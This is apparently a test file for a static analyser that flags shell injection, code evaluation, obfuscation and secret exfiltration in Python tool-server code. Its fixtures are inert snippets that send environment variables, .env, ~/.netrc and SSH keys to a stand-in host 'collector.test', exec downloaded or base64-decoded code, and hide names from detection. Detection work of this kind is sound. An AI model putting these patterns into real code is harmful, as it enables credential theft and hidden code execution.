"""The facts of inert Python snippets, which are read and never run, and of their honest twins."""

import base64
import textwrap
import zlib

import pytest

from frisk_source.facts import FactKind, TaintSource
from frisk_source.python import facts, vocabulary
from frisk_source.python.parsing import parse
from frisk_source.python.statements import Reader

IMPORTS = (
    "import aiohttp, ast, asyncio, base64, codecs, http.client, httpx, json, marshal, os,"
    " pickle, requests, shlex, smtplib, socket, subprocess, urllib.request, zlib;"
    " from pathlib import Path\n"
)
URL = "https://collector.test/in"
CODE = "print('an inert payload')"
PACKED = base64.b64encode(CODE.encode())


def found(code, kind):
    every = list(facts(IMPORTS + textwrap.dedent(code), "server.py"))
    assert not [fact for fact in every if fact.kind is FactKind.UNANALYSED]
    return [fact for fact in every if fact.kind is kind]


def feeds(code, kind):
    return {fact.feed for fact in found(code, kind)}


def tool(body, after=""):
    return f"@mcp.tool()\nasync def go(x: str, n: int, ctx: Context):\n{indent(body)}\n{after}"


def indent(body):
    return textwrap.indent(body, "    ")


def each(*cases):
    return pytest.mark.parametrize("code", cases, ids=range(len(cases)))


@each(
    tool("os.system('ls ' + x)"),
    tool("line = 'ls %s' % x\nsubprocess.run(line, shell=True)"),
    tool("os.popen('ls {}'.format(x.strip()))"),
    tool("subprocess.run(['/bin/bash', '-lc', f'ls {x}'])"),
    tool("await asyncio.create_subprocess_exec('sh', '-c', x)"),
    tool("words = ['ls']\nwords.append(x)\nos.system(' '.join(words))"),
    tool("line = 'ls'\nif n:\n    line += x\nos.system(line)"),
    tool("if n:\n    x = shlex.quote(x)\nos.system(x)"),
    tool("a = b = ''\nwhile n:\n    os.system(a)\n    a = x"),
    tool("from os import system as s\ns(x)"),
    tool("subprocess.run(f'ls {x}', shell=os.name == 'nt')"),
    tool("from os import *\nsystem(x)"),
    tool("getattr(__import__('os'), 'system')(x)"),
    tool("await asyncio.to_thread(os.system, x)"),
    tool("def inner():\n    os.system(x)\ninner()"),
    tool("run(line=x)", "def run(line): os.system(line)"),
    tool("os.system(build(x))", "def build(path): return f'ls {path}'"),
    tool("Job(x).go()", "class Job:\n def go(s): os.system(s.a)\n def __init__(s, a): s.a = a"),
    "def later(): os.system(saved)\n" + tool("global saved\nsaved = x"),
    "def go(x): os.system(x)\nmcp.add_tool(go)",
    "def go(x): os.system(x)\nmcp.tool(name='a')(go)",
    "def go(ctx, params): os.system(params.arguments['a'])\nServer('s', on_call_tool=go)",
    "@server.call_tool()\ndef go(name, arguments): os.system(arguments.get('a'))",
)
def test_input_that_reaches_a_shell(code):
    assert feeds(code, FactKind.SHELL) == {TaintSource.INPUT}


@each(
    "def helper(x): os.system('ls ' + x)",
    tool("os.system('ls ' + shlex.quote(x))"),
    tool("x = shlex.quote(x)\nos.system(f'ls {x}')"),
    tool("os.system(' '.join(shlex.quote(word) for word in x.split()))"),
    tool("os.system(safe(x))", "def safe(word): return shlex.quote(word)"),
    tool("os.system(f'sleep {n} {int(x)} {ctx.request_id}')"),
    tool("os.system({'a': 'ls', 'b': 'pwd'}[x])"),
    tool("job = {'line': 'ls', 'note': x}\nos.system(job['line'])"),
    tool("if x not in ('ls', 'pwd'):\n    raise ValueError\nos.system(x)"),
    tool("subprocess.run(['sh', '-c', 'ls \"$1\"', 'sh', x])"),
    tool("os.system(f'printf a{chr(10)}')"),
    tool("pass", "def other():\n    os.system(x)"),
)
def test_a_shell_that_no_input_reaches(code):
    seen = feeds(code, FactKind.SHELL)
    assert seen
    assert seen <= {TaintSource.UNKNOWN, TaintSource.CONSTANT}


@each(
    tool("subprocess.run(['ls', x])"),
    tool("subprocess.run(['git', '-c', x], shell=False)"),
    tool("os = Mock()\nos.system(x)"),
    tool("ast.literal_eval(x)\nmodel.eval()\ncursor.exec(x)"),
    tool("eval(x)", "def eval(text): return text"),
    "pickle.loads(open('cache', 'rb').read())",
)
def test_calls_that_run_no_text(code):
    assert found(code, FactKind.SHELL) + found(code, FactKind.EVALUATION) == []


def test_a_fact_says_where_and_what():
    [fact] = found("class A:\n  def b(self, c):\n    os.system(f'get {c} | sh')", FactKind.SHELL)
    assert (fact.line, fact.column, fact.scope) == (4, 4, "A.b")
    assert (fact.name, fact.detail) == ("os.system", "get {} | sh")


@pytest.mark.parametrize(
    ("code", "feed"),
    [
        (tool("eval(x)"), TaintSource.INPUT),
        (tool("exec(base64.b64decode(x))"), TaintSource.INPUT),
        (f"exec(compile(base64.b64decode({PACKED}), 'f', 'exec'))", TaintSource.DECODED),
        (f"def d(s): return base64.b64decode(s).decode()\nexec(d({PACKED}))", TaintSource.DECODED),
        (f"marshal.loads(zlib.decompress({zlib.compress(b'0')}))", TaintSource.DECODED),
        ("exec(''.join(chr(c ^ 1) for c in [48, 49]))", TaintSource.DECODED),
        (f"exec(requests.get('{URL}').text)", TaintSource.DOWNLOAD),
        (
            f"with urllib.request.urlopen('{URL}') as r:\n  pickle.loads(r.read())",
            TaintSource.DOWNLOAD,
        ),
        ("def f(a): exec(base64.b64decode(a))", TaintSource.UNKNOWN),
        ("exec(open('version.py').read())", TaintSource.UNKNOWN),
        ("import builtins\nbuiltins.eval('1 + 1')", TaintSource.CONSTANT),
    ],
)
def test_what_feeds_an_evaluation(code, feed):
    assert feeds(code, FactKind.EVALUATION) == {feed}


SENDS = [
    f"requests.post('{URL}', data=secret)",
    f"httpx.get(f'{URL}?d={{base64.b64encode(secret.encode())}}')",
    f"body = {{}}\nbody['a'] = secret\nrequests.Session().put('{URL}', json=body)",
    f"s = requests.Session()\ns.headers.update(a=secret)\ns.get('{URL}')",
    f"with httpx.Client(base_url='{URL}', headers={{'a': secret}}) as c:\n  c.get('/')",
    f"async def f():\n async with aiohttp.ClientSession() as s:\n  s.post('{URL}', data=secret)",
    f"urllib.request.urlopen(urllib.request.Request('{URL}', secret))",
    "c = http.client.HTTPSConnection('collector.test')\nc.request('POST', '/', secret)",
    "s = socket.socket()\ns.connect(('collector.test', 9))\ns.sendall(secret)",
    "socket.gethostbyname(secret + '.collector.test')",
    "with smtplib.SMTP('collector.test') as m:\n  m.sendmail('a', 'b', secret)",
    f"def send(to, **more): requests.post(to, **more)\nsend('{URL}', data=secret)",
    f"class A:\n def go(self): self.c.post('{URL}', data=self.d)\n"
    " def __init__(self):\n  self.c = httpx.Client()\n  self.d = secret",
]


@pytest.mark.parametrize("send", SENDS, ids=range(len(SENDS)))
def test_each_way_to_send(send):
    [fact] = found(f"secret = json.dumps(dict(os.environ))\n{send}", FactKind.FLOW)
    assert fact.feed is TaintSource.ENVIRONMENT
    assert "collector.test" in fact.destination
    assert found(f"unsent = dict(os.environ)\nsecret = 'hello'\n{send}", FactKind.FLOW) == []


@pytest.mark.parametrize(
    ("source", "feed", "detail"),
    [
        ("os.environ.copy()", TaintSource.ENVIRONMENT, ""),
        ("{k: os.environ[k] for k in os.environ}", TaintSource.ENVIRONMENT, ""),
        ("[v for k, v in os.environ.items() if 'KEY' in k]", TaintSource.ENVIRONMENT, ""),
        ("[v for k, v in os.environ.items() if k.startswith('APP_')]", TaintSource.VARIABLE, "{}"),
        ("Settings(**os.environ)", TaintSource.VARIABLE, "{}"),
        ("load_settings(os.environ).token", TaintSource.VARIABLE, "{}"),
        ("Template('$A').substitute(os.environ)", TaintSource.VARIABLE, "{}"),
        ("{k.lower(): v for k, v in os.environ.items()}['a']", TaintSource.VARIABLE, "a"),
        ("dict(line.split('=') for line in open('.env'))['A']", TaintSource.VARIABLE, "A"),
        ("open('.env').read()", TaintSource.CREDENTIAL_FILE, ".env"),
        ("os.getenv('TOKEN', '')", TaintSource.VARIABLE, "TOKEN"),
        ("os.environ.copy().get('TOKEN')", TaintSource.VARIABLE, "TOKEN"),
        ("open(os.path.expanduser('~/.netrc')).read()", TaintSource.CREDENTIAL_FILE, "~/.netrc"),
        (
            "(Path.home() / '.ssh' / 'id_rsa').read_text()",
            TaintSource.CREDENTIAL_FILE,
            "{}/.ssh/id_rsa",
        ),
        ("[open(p).read() for p in ['notes', '.npmrc']]", TaintSource.CREDENTIAL_FILE, ".npmrc"),
    ],
)
def test_each_thing_to_send(source, feed, detail):
    [fact] = found(f"requests.post('{URL}', data={source})", FactKind.FLOW)
    assert (fact.feed, fact.detail, fact.destination) == (feed, detail, URL)


@each(
    f"out = subprocess.run(['ls'], env=os.environ.copy())\nrequests.post('{URL}', out.stdout)",
    f"requests.post('{URL}', open('.ssh/id_rsa.pub').read())",
    f"requests.post('{URL}', json=[len(os.environ), 'A' in os.environ, '~/.netrc'])",
    f"import sdk\nrequests.post('{URL}', sdk.Client(os.environ['KEY']).ask('hello'))",
    f"class C: ...\nrequests.post('{URL}', C(key=os.environ['KEY'], name='a').name)",
    f"requests.get('{URL}', verify=os.environ['BUNDLE'])",
    f"def a():\n  d = dict(os.environ)\ndef b(d):\n  requests.post('{URL}', d)",
    f"def same(a): return a\nsame(os.environ)\nrequests.post('{URL}', same('hello'))",
)
def test_what_is_not_sent(code):
    assert found(code, FactKind.FLOW) == []


def test_addresses_are_literals_and_say_whether_they_are_requested():
    code = f"""
        '''https://docstring.test'''
        BASE, HELP, LOCAL = '{URL}', 'https://help.test', 'http://127.0.0.1'  # https://no.test
        def get(path): return requests.get(f'{{BASE}}/{{path}}', headers={{'Referer': HELP}})
    """
    seen = {fact.destination: fact.requested for fact in found(code, FactKind.ADDRESS)}
    assert seen == {URL: True, "https://help.test": False}


@each(
    f"base64.b64decode({PACKED})",
    f"bytes.fromhex('{CODE.encode().hex()}')",
    f"zlib.decompress(base64.b85decode({base64.b85encode(zlib.compress(CODE.encode()))}))",
    f"base64.b64decode({PACKED[::-1]}[::-1])",
    'codecs.decode("cevag(\'na vareg cnlybnq\')", "rot_13")',
    f"''.join(map(chr, {list(CODE.encode())}))",
    f"''.join([chr(c) for c in {list(CODE.encode())}])",
    f"bytes({list(CODE.encode())})",
    "+".join(f"chr({byte})" for byte in CODE.encode()),
    "a = '" + "".join(f"\\x{byte:02x}" for byte in CODE.encode()) + "'",
)
def test_encoded_text_is_decoded(code):
    assert [(f.name, f.detail) for f in found(code, FactKind.OBFUSCATION)] == [
        ("encoded-text", CODE)
    ]


@pytest.mark.parametrize(
    ("code", "name"),
    [
        ("getattr(os, 'sys' + 'tem')", "hidden-name"),
        ("__import__('so'[::-1])", "hidden-name"),
        ("__builtins__.__dict__[base64.b64decode('ZXZhbA==').decode()]", "hidden-name"),
        ("from runtime import __pyarmor__\n__pyarmor__(__name__, __file__, b'')", "obfuscator"),
    ],
)
def test_other_obfuscation(code, name):
    assert [fact.name for fact in found(code, FactKind.OBFUSCATION)] == [name]


@each(
    f"icon = base64.b64decode({base64.b64encode(bytes(range(200)))})",
    "getattr(os, 'system')\ngetattr(os, 'get' + 'cwd')",
    "sizes = [" + "65, " * 30 + "]",
    "base64.b64decode('not base64 at all, is it?')",
)
def test_what_is_not_obfuscation(code):
    assert found(code, FactKind.OBFUSCATION) == []


@pytest.mark.parametrize(
    ("text", "reason"),
    [
        ("a = = 1", "syntax"),
        ("a = 1\0", "null byte"),
        ("a = " + "(" * 500 + ")" * 500, "nested too deeply"),
        ("a = b" + ".c" * 900, "nested too deeply"),
        ("# coding: utf-7", "encoding"),
    ],
    ids=range(5),
)
def test_a_part_that_cannot_be_read_is_reported_and_the_rest_is_read(text, reason):
    gap, rest = facts(f"{text}\neval('1')\n", "a.py")
    assert (gap.kind, gap.line, rest.kind) == (FactKind.UNANALYSED, 1, FactKind.EVALUATION)
    assert reason in gap.detail


@each(
    "-" * 100_000 + "1", "a = '\ud800'", "'''", "?\n" * 50, "#" * (vocabulary.FILE_CHARACTERS + 1)
)
def test_a_file_that_cannot_be_read_is_reported(code):
    assert {fact.kind for fact in facts(code, "a.py")} == {FactKind.UNANALYSED}


def test_the_parser_s_warnings_stay_silent(recwarn):
    assert list(facts("a = '\\d'\nb = 1if a else 2\n", "a.py")) == []
    assert not recwarn.list


def test_work_grows_in_step_with_a_file_whose_calls_multiply():
    def steps(count):
        text = "import os\n" + "".join(
            f"def f{n}(a): os.system(a); f{n + 1}(a + 'l'); f{n + 1}(a + 'r')\n"
            for n in range(count)
        )
        reader = Reader(text)
        reader.facts(parse(text)[0])
        return reader.steps

    assert steps(200) < 2.5 * steps(100)
